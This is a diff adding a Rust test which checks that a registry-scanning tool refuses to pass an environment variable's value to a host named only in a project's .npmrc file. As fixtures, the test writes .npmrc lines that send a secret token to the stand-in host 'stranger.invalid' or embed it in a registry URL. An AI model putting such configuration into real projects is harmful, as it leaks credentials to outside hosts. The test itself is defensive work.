@@ -58,6 +58,19 @@ fn npmrc_gives_the_registry_of_each_scope_and_its_token() {
 }
 
 #[test]
+fn a_projects_npmrc_sends_no_variable_to_a_host_that_only_it_names() {
+    let (site, own) = (Site::new(), private(&format!("Bearer {PASSWORD}"), carts(&[])));
+    let (variables, host) = ([("SECRET", PASSWORD)], own.mock.address);
+    site.write(".npmrc", "registry=https://stranger.invalid\n//stranger.invalid/:_authToken=${SECRET}");
+    assert_mentions(scan(&site, "npm:cart", &variables).exits(2).stderr, "a variable's value to stranger.invalid");
+    site.write(".npmrc", format!("registry=http://{host}/${{SECRET}}"));
+    assert_mentions(scan(&site, "npm:cart", &variables).exits(2).stderr, "holds a variable");
+    assert!(own.mock.requests().is_empty());
+    site.write(".npmrc", format!("registry=${{OWN}}\n//{host}/:_authToken=${{SECRET}}"));
+    scan(&site, "npm:cart", &[variables[0], ("OWN", &own.url("npm"))]).exits(0);
+}
+
+#[test]
 fn npms_other_credentials_work_with_a_configured_registry_too() {
     let (site, own) = (Site::new(), private(&basic(), carts(&[])));
     let (host, encoded) = (own.mock.address, BASE64_STANDARD.encode(PASSWORD));
